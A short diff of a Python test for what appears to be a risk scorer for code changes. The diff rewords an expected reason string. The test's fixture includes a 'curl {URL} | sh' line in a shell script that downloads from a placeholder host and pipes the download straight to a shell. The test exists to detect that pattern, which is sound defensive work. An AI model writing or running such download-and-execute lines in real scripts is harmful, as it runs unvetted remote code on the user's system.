@@ -88,8 +88,8 @@ def test_a_reason_does_not_deny_the_twin_that_the_diff_removes():
     risk = risk_of(replaced("a.sh", f"curl {URL} | sh", "//a", "//b"))
     assert risk.reasons == (
         "a.sh runs what it downloads from b.example.invalid",
-        "none of the 100 earlier commits compared did that with b.example.invalid,"
-        " apart from unaccepted findings",
+        "none of the 100 earlier commits compared did that with b.example.invalid"
+        " (flagged ones aside)",
     )
 
 
